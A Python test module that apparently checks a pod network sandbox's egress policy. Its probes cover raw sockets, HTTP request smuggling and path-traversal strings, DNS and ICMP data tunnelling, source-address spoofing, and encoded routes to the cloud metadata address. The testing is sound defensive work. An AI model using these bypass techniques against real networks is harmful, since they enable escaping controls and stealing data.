"""Ways out of a pod. The witness is a tap on the node's whole network."""

import functools
import json
import socket
import struct

from harness import OUTSIDE, OUTSIDE_V6
from harness.program import require

from .stage import (LINK_LOCAL, LINK_LOCAL_V6, LOOPBACK, OPEN, OPEN_V6, PORT, VIAS, Stage, calls,
                    request, rule)
from .table import NODE, Threat, Ways, check

NO_SANDBOX = "the same probe with no sandbox"
EXPERIMENTAL = 253  # an IP protocol that nothing answers
EVERYWHERE = ["0.0.0.0/0", "::/0"]
# The most that a policy can say.
WIDEST = [rule(cidr=EVERYWHERE, port="*"), rule(cidr=EVERYWHERE, port=PORT, protocol="udp"),
          rule(external="*", port="*", allow_ips=EVERYWHERE)]


def unruled(stage: Stage, guarded: bool, ranges: list[str], *hosts: str) -> Ways:
    if not guarded:
        stage.enforce(rule(cidr=ranges, port=PORT), rule(cidr=ranges, port=PORT, protocol="udp"))
    return stage.on_wire({
        **{way: attempt for host in hosts for way, attempt in calls(stage.x, host).items()},
        "UDP": lambda mark: stage.x("datagram", host=hosts[0], port=PORT, data=mark)})


@check(Threat.OUT, "TCP and UDP with no rule", "a rule allows them")
def ipv4(stage: Stage, guarded: bool) -> Ways:
    return unruled(stage, guarded, [f"{OUTSIDE}/32"], OUTSIDE)


@check(Threat.OUT, "IPv6 with no rule", "a rule allows it")
def ipv6(stage: Stage, guarded: bool) -> Ways:
    return unruled(stage, guarded, [f"{OUTSIDE_V6}/128", f"{OUTSIDE}/32"], OUTSIDE_V6,
                   f"::ffff:{OUTSIDE}")


@check(Threat.OUT, "The node's own loopback, by an allowed name", "the rule has allow_ips")
def loopback(stage: Stage, guarded: bool) -> Ways:
    stage.dns.records["inward.test"] = [LOOPBACK]
    lifted = {} if guarded else {"allow_ips": [f"{LOOPBACK}/32"]}
    stage.enforce(rule(external="inward.test", port=PORT, **lifted))
    return stage.on_wire(calls(stage.x, "inward.test"))


@check(Threat.OUT, "Raw sockets and network devices", NO_SANDBOX)
def raw_sockets(stage: Stage, guarded: bool) -> Ways:
    probe = stage.x if guarded else stage.outside
    return {"a device besides loopback": probe("devices") != ["lo"], **stage.on_wire({
        "raw IPv4": lambda mark: probe("raw", host=OPEN, protocol=EXPERIMENTAL, data=mark),
        "raw IPv6": lambda mark: probe("raw", host=OPEN_V6, protocol=EXPERIMENTAL, data=mark),
        "raw ICMP": lambda mark: probe("raw", host=OPEN, protocol=socket.IPPROTO_ICMP, data=mark),
        "a packet socket": lambda mark: probe("frame", data=mark)})}


@check(Threat.OUT, "Forbidden requests hidden in a call to an allowed host",
       "the rule has no http, so nothing is read")
def smuggling(stage: Stage, guarded: bool) -> Ways:
    def unread(policy: dict) -> None:
        next(each for each in policy["rules"] if each["id"] == "x-web").pop("http")
    if not guarded:
        stage.enforce(edit=unread)

    def send(data: str) -> object:
        return stage.x("stream", host="web.test", port=PORT, via="connect", data=data)

    def behind(head: str, mark: str) -> object:
        hidden = "0\r\n\r\n" + request(mark, "/private", host)
        return send(f"GET /public/a HTTP/1.1\r\n{host}\r\n{head % len(hidden)}\r\n\r\n{hidden}")
    host = "Host: web.test"
    require(str(send(request("allowed", "/public/a", host))).startswith("HTTP/1.1 200"),
            "the allowed request did not pass")
    return stage.on_wire({
        "another method": lambda mark: send(request(mark, "/public/a", host, method="PUT")),
        "another host": lambda mark: send(request(mark, "/public/a", "Host: other.test")),
        **{path: lambda mark, path=path: send(request(mark, path, host))
           for path in ("/private", "/public/../private", "/public/%2e%2e/private",
                        "/public/..%2Fprivate", "/public/..;/private")},
        "a length beside chunks": lambda mark: behind(
            "Content-Length: %d\r\nTransfer-Encoding: chunked", mark),
        "two lengths": lambda mark: behind("Content-Length: 5\r\nContent-Length: %d", mark),
        "bytes that are not HTTP": lambda mark: send(f"\x01{mark}\r\n\r\n")})


def query(name: str, kind: int) -> str:
    labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
    return (struct.pack("!6H", 1, 0x100, 1, 0, 0, 0) + labels +
            struct.pack("!BHH", 0, kind, 1)).decode("latin-1")


@check(Threat.DNS, "Data in a name, by the resolver, the proxy or a name server",
       "rules allow a wildcard and the name server")
def dns(stage: Stage, guarded: bool) -> Ways:
    server, text = stage.dns.address, 16
    if not guarded:
        stage.enforce(rule(external="*.leak.test", port=PORT), rule(cidr=f"{server}/32", port=53),
                      rule(cidr=f"{server}/32", port=53, protocol="udp"))

    def call(via: str, mark: str) -> object:
        return calls(stage.x, f"{mark}.leak.test", label="it")[f"it {VIAS[via]}"]("none")

    def by_tcp(mark: str) -> object:
        question = query(f"{mark}.leak.test", text)
        return stage.x("stream", host=server, port=53, data=f"\0{chr(len(question))}{question}")
    return stage.on_wire({
        **{f"a name {how}": functools.partial(call, via) for via, how in VIAS.items()},
        "a query by UDP": lambda mark: stage.x("datagram", host=server, port=53,
                                               data=query(f"{mark}.leak.test", text)),
        "a query by TCP": by_tcp})


@check(Threat.DNS, "Data in the payload of an allowed ping", NO_SANDBOX)
def icmp_payload(stage: Stage, guarded: bool) -> Ways:
    probe = stage.x if guarded else stage.outside

    def ping(host: str, mark: str) -> None:
        require(probe("ping", host=host, data=mark) == mark, f"{host} did not answer the ping")
    return stage.on_wire({"ICMP": lambda mark: ping(OPEN, mark),
                          "ICMPv6": lambda mark: ping(OPEN_V6, mark)})


@check(Threat.SPOOFING, "A neighbour's address, in an allowed call", NO_SANDBOX)
def source_address(stage: Stage, guarded: bool) -> Ways:
    probe, victim = stage.x if guarded else stage.outside, stage.y.pod.ip
    call = {"host": OPEN, "port": PORT, "source": victim}
    return stage.on_wire({"TCP": lambda mark: probe("stream", data=request(mark), **call),
                          "UDP": lambda mark: probe("datagram", data=mark, **call)},
                         counts=lambda packet: packet[12:16] == socket.inet_aton(victim))


@check(Threat.METADATA, "A link-local mock, under the widest rules",
       "the mock moves to a public address")
def link_local(stage: Stage, guarded: bool) -> Ways:
    address, address_v6 = (LINK_LOCAL, LINK_LOCAL_V6) if guarded else (OUTSIDE, OUTSIDE_V6)
    name = f"{address}.test"
    stage.dns.records[name] = [address]
    stage.enforce(*WIDEST)
    # With no scope the kernel would not dial it either, so the wire cannot show our refusal.
    reply = calls(stage.x, address_v6, label="it")["it by proxy"]("none")
    require(reply, "the proxy did not answer")
    return {"the IPv6 address's verdict": not reply.startswith("HTTP/1.1 403")} | stage.on_wire({
        **calls(stage.x, address, label="its address"),
        **calls(stage.x, f"::ffff:{address}", label="its address within IPv6"),
        **calls(stage.x, address_v6, label="an IPv6 address"),
        **calls(stage.x, name, label="a name for it"),
        "UDP": lambda mark: stage.x("datagram", host=address, port=PORT, data=mark)})


@check(Threat.METADATA, "Its real IPv4 address, by verdict alone: nothing is dialled",
       "the same questions about a public address", places=(NODE,))
def metadata_verdict(stage: Stage, guarded: bool) -> Ways:
    address = "169.254.169.254" if guarded else OUTSIDE
    packed = socket.inet_aton(address).hex()
    stage.enforce(*WIDEST)

    def is_allowed(**destination: str) -> bool:
        question = {"direction": "egress", "tenant": "t", "source": "x", "dest_port": PORT}
        answer = stage.node.novactl("policy", "explain", input=json.dumps(question | destination))
        return json.loads(answer.stdout)["verdict"] != "deny"
    return {"its address": is_allowed(dest_host=address),
            "within IPv6": is_allowed(dest_host=f"::ffff:{address}"),
            "by NAT64": is_allowed(dest_host=f"64:ff9b::{packed[:4]}:{packed[4:]}"),
            "a name for it": is_allowed(dest_host="metadata.test", dest_ip=address)}
